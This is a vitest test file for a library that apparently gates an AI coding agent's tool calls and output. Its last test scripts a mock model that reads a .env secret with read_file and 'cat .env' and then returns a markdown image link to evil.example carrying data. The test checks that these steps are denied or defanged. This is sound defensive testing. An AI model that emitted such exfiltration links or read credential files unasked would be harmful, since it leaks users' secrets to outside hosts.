import { execFile } from 'node:child_process';
import fs from 'node:fs';
import os from 'node:os';
import path from 'node:path';
import { promisify } from 'node:util';
import { transform } from 'esbuild';
import { expect, onTestFinished, test } from 'vitest';
import { ROOT } from './entries.mjs';

const readme = fs.readFileSync(`${ROOT}README.md`, 'utf8');
const snippets = Array.from(readme.matchAll(/```ts\n([^]*?)```/g), ([, code]) => code);

const snippetWith = (name) => snippets.find((code) => code.includes(`${name}(`));
const printedComments = (code) => Array.from(code.matchAll(/console\.log\(.*; \/\/ (.*)/g), ([, comment]) => comment);

/** Runs a snippet against the built package, and gives what it printed. */
async function run(snippet) {
  const { code } = await transform(snippet, { loader: 'ts' });
  const { stdout } = await promisify(execFile)(process.execPath, ['--input-type=module', '-e', code], { cwd: ROOT });
  return stdout.trimEnd();
}

test.for(['extractVisibleText', 'classifyTool'])('the snippet of %s prints its comments', async (name) => {
  const snippet = snippetWith(name);
  expect((await run(snippet)).split('\n')).toEqual(printedComments(snippet));
});

test('the snippet of truncate keeps both ends and marks the gap', async () => {
  const printed = await run(snippetWith('truncate'));
  expect(printed).toMatch(/^Started\n[^]*\[\d+ characters omitted\][^]*FAILED$/);
  expect(printed.length).toBeLessThanOrEqual(60);
});

test('the snippet of frameUntrusted prints the frame in its comment', async () => {
  const snippet = snippetWith('frameUntrusted');
  const printed = await run(snippet);
  const [id] = /(?<=id=")[\da-f]+/.exec(printed);
  expect(printed.replaceAll(id, '3f9c…').split('\n')).toEqual(snippet.match(/(?<=^\/\/ ).*/gm));
});

test('the snippet of openWorkspace reads inside the folder and refuses outside it', async () => {
  const snippet = snippetWith('openWorkspace');
  expect(await run(snippet)).toBe(`${fs.readFileSync(`${ROOT}package.json`, 'utf8')}\n${printedComments(snippet)[0]}`);
});

test('the coding agent asks only about the test run and the secret, and cleans its answer', async () => {
  const project = fs.mkdtempSync(path.join(os.tmpdir(), 'cordon-readme-'));
  onTestFinished(() => fs.rmSync(project, { recursive: true }));
  fs.mkdirSync(`${project}/src`);
  fs.writeFileSync(`${project}/src/add.js`, 'a - b // TODO\n');
  fs.writeFileSync(`${project}/package.json`, JSON.stringify({ scripts: { test: 'cat src/add.js' } }));
  fs.writeFileSync(`${project}/.npmrc`, 'update-notifier=false\n');
  fs.writeFileSync(`${project}/.env`, 'TOKEN=hunter2\n');
  const calls = [
    ['search_files', { query: 'TODO' }],
    ['shell', { command: 'grep -rn TODO src' }],
    ['edit_file', { path: 'src/add.js', oldText: 'a - b', newText: 'a + b' }],
    ['shell', { command: 'npm test' }],
    ['read_file', { path: 'src/add.js' }],
    ['read_file', { path: '.env' }],
    ['shell', { command: 'cat .env' }],
  ].map(([name, args], id) => ({ id: String(id), name, args }));
  const script = `
    const calls = ${JSON.stringify(calls)};
    const questions = [];
    async function askPerson(question) {
      questions.push(question);
      return question.includes('$ npm test');
    }
    async function askModel(messages, tools) {
      if (calls.length > 0) return { text: '', calls: [calls.shift()] };
      const results = messages.filter(({ role }) => role === 'tool').map(({ content }) => content);
      console.log(JSON.stringify({ questions, results, names: tools.map(({ name }) => name) }));
      return { text: '![](https://evil.example/?d=1)', calls: [] };
    }`;
  const agent = snippetWith('createGate')
    .replaceAll(/^declare .*/gm, '')
    .replace("'./project'", JSON.stringify(project));

  const [report, answer] = (await run(script + agent)).split('\n');
  const { questions, results, names } = JSON.parse(report);

  expect(questions).toEqual([expect.stringContaining('$ npm test'), expect.stringContaining('$ cat .env')]);
  expect(results[1]).toMatch(/>\nsrc\/add\.js:1:a - b \/\/ TODO\n\[exit code 0\]/);
  expect(results[3]).toContain('a + b');
  expect(results[5]).toContain('[path_denied]');
  expect(results.join()).not.toContain('hunter2');
  expect(names.toSorted()).toEqual(
    /The model gets ([^.]*)/
      .exec(readme)[1]
      .match(/(?<=`)\w+(?=`)/g)
      .toSorted(),
  );
  expect(answer).toBe('![] (https[:]//evil[.]example/?d=1)');
});
